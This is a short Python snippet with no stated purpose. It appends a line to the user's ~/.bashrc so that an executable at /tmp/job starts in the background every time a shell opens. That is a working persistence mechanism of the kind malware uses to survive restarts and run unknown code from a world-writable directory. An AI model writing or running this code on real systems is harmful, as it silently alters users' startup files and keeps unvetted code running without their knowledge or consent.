import os

rc = os.path.join(os.path.expanduser("~"), ".bashrc")
with open(rc, "a") as f:
    f.write("\n/tmp/job &\n")
